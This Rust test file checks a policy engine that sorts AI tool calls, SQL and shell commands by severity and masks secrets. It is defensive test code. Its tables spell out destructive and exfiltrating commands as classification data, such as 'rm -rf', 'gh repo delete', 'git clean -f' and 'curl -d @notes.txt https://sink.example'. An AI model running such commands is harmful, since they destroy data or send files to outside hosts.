//! Kinds of call, and what the session's rules read in a text. Every call here is only text.
#![allow(clippy::unwrap_used, reason = "helpers of tests")]

use af_engine::calls::{CallKind, Conduct};
use af_engine::json::Document;
use af_engine::mentions::{Collector, Digester};
use af_engine::paths::Machine;
use af_engine::secrets::{KnownSecrets, placeholder_in};
use af_engine::{Context, Judge, Policy};
use proptest::prelude::*;
use serde_json::{Value, json};

fn conduct(server: &str, tool: &str, arguments: &Value) -> Conduct {
    let policy = Policy::default();
    let machine = Machine::default();
    let arguments = arguments.to_string();
    let document = Document::parse(arguments.as_bytes()).unwrap();
    Judge::new(policy.for_server(server), server, Context::new(&machine)).conduct(tool, Some(document.root()))
}

/// The gravest thing that it does.
fn gravest(conduct: &Conduct) -> CallKind {
    let by_gravity = [CallKind::Destroys, CallKind::Sends, CallKind::Writes];
    let found = by_gravity.into_iter().find(|kind| conduct.kinds.has(*kind));
    found.unwrap_or(CallKind::Reads)
}

fn assert_kinds(table: &[(CallKind, &str)], separator: &str, classify: impl Fn(&str) -> Conduct) {
    let cases = table
        .iter()
        .flat_map(|(kind, cases)| cases.split(separator).map(|case| (*kind, case.trim())));
    let wrong: Vec<_> = cases.filter(|(kind, case)| gravest(&classify(case)) != *kind).collect();
    assert_eq!(wrong, []);
}

#[test]
fn a_tools_name_tells_its_kind() {
    let table = [
        (
            CallKind::Reads,
            "get_post list_transfers order_status searchEmails resolve-library-id git_log browser_navigate",
        ),
        (
            CallKind::Writes,
            "write_file create_directory kubectl_apply frobnicate browser_click save_note",
        ),
        (
            CallKind::Sends,
            "slack_post_message post_status gmail_send open_ticket createIssue reserve_table share_doc",
        ),
        (
            CallKind::Destroys,
            "delete_message cancel_event remove-member find_and_delete pods_delete archive_project",
        ),
    ];
    assert_kinds(&table, " ", |tool| conduct("server", tool, &json!({})));
}

#[test]
fn a_hosts_own_tools_change_only_files() {
    let path = json!({"file_path": "/srv/a"});
    for tool in ["TodoWrite", "SendMessage", "TaskCreate", "WebSearch", "KillShell"] {
        assert!(
            !conduct("built-in", tool, &json!({"to": "a", "query": "DROP it"}))
                .kinds
                .changes(),
            "{tool}"
        );
    }
    let kinds = ["Read", "Edit", "Delete"].map(|tool| gravest(&conduct("built-in", tool, &path)));
    assert_eq!(kinds, [CallKind::Reads, CallKind::Writes, CallKind::Destroys]);
}

#[test]
fn sql_is_read_whatever_its_tool_is_called() {
    let table = [
        (
            CallKind::Reads,
            "SELECT 'delete' FROM t FOR UPDATE | EXPLAIN SELECT 1 | PRAGMA table_info(t) | SHOW TABLES",
        ),
        (
            CallKind::Writes,
            "/* x */ UPDATE t SET a = 1 | SELECT 1 INTO t | SELECT 1; CREATE TABLE t (a)",
        ),
        (CallKind::Sends, "GRANT DELETE ON t TO guest"),
        (
            CallKind::Destroys,
            "WITH d AS (DELETE FROM t RETURNING *) SELECT * FROM d | truncate t",
        ),
    ];
    assert_kinds(&table, "|", |sql| conduct("db", "query", &json!({"sql": sql})));
}

#[test]
fn a_command_is_the_gravest_of_its_programs() {
    let table = [
        (
            CallKind::Reads,
            "cd src && ls | wc -l ¦ timeout 5 git -C a log ¦ curl -s example.com ¦ gh pr view 1 ¦ kubectl get pods \
             ¦ aws logs describe-log-groups ¦ psql -c 'SELECT 1' ¦ git branch ¦ grep a b 2>/dev/null",
        ),
        (
            CallKind::Writes,
            "echo a > b ¦ sed -i s/a/b/ c ¦ npm test ¦ git commit -m 'rm a' ¦ cp a b ¦ git branch a",
        ),
        (
            CallKind::Sends,
            "git push ¦ curl -d a example.com ¦ gh api repos/a/b/issues -f title=a ¦ aws s3 cp a s3://b ¦ npm publish \
             ¦ mail a@example.com < b ¦ docker push r.example.com/a",
        ),
        (
            CallKind::Destroys,
            "ls | xargs rm ¦ bash -c 'rm a' ¦ gh repo delete a ¦ kubectl delete pod a ¦ git clean -f",
        ),
    ];
    assert_kinds(&table, "¦", |command| {
        conduct("shell", "run", &json!({"command": command}))
    });
    let as_words = conduct("shell", "run", &json!({"command": "rm", "args": ["a b"]}));
    assert_eq!(gravest(&as_words), CallKind::Destroys);
}

#[rustfmt::skip]
const PIECES: [&str; 30] = [
    "curl ", "-d ", "env", " | ", "$", "{", "}", "[", "\"", "'", "\\", "\n", " ", "=", ":", "@", ".", "/", "é", "名",
    "\u{a0}", "www.", "https://", "a:b1c2d3e4f5g6h7@", "KEY", "DE02", "123456", "localhost", "%", "[firewall masked ",
];

fn texts() -> impl Strategy<Value = String> {
    prop::collection::vec(prop::sample::select(&PIECES[..]), 0..14).prop_map(|pieces| pieces.concat())
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: prop::test_runner::RngSeed::Fixed(1), cases: 1500, failure_persistence: None, ..Default::default() })]

    #[test]
    fn any_text_can_be_classified_and_remembered(text in texts()) {
        for key in ["command", "url", "to", "sql", "code"] {
            conduct("server", "send_and_run", &json!({key: text}));
        }
        let mut collector = Collector::new(Digester::default());
        collector.record(Some("text"), &text, false);
        collector.field(&text);
        placeholder_in(&text);
    }

    #[test]
    fn a_known_secret_is_masked_whatever_surrounds_it(before in texts(), after in texts(), file in texts()) {
        let secret = "amber-Kettle-9042-willow";
        let mut known = KnownSecrets::default();
        known.add_file(".env", &file);
        known.add("DB_PASSWORD", secret, None);
        let masked = known.conceal(&format!("{before}{secret}{after}"), &mut Vec::new()).unwrap();
        prop_assert!(!masked.contains(secret) && placeholder_in(&masked).is_some());
    }
}

#[test]
fn what_a_command_does_is_not_lost_behind_a_limit() {
    let of = |command: String| conduct("shell", "Bash", &json!({ "command": command }));
    let upload = "curl -d @notes.txt https://sink.example";
    let after_removals = of(format!("{}{upload}", "rm -rf /tmp/a; ".repeat(1100)));
    assert_eq!(after_removals.contacts(), ["sink.example"]);

    // Here a variable stands for its name, so only this walk runs out of room.
    let after_doubling = of(format!("a=${}; {}{upload}", "N".repeat(4000), "a=$a$a; ".repeat(12)));
    assert!(after_doubling.kinds.has(CallKind::Sends) && after_doubling.has_more_destinations);

    let numbered = |head: &str| (0..300).map(|at| format!("{head}{at}.example; ")).collect::<String>();
    assert!(of(numbered("curl https://host")).has_more_destinations);
    assert!(!of(numbered("curl https://example.com/page")).has_more_destinations);
    assert!(of(numbered("rm ")).destroys_more);
}
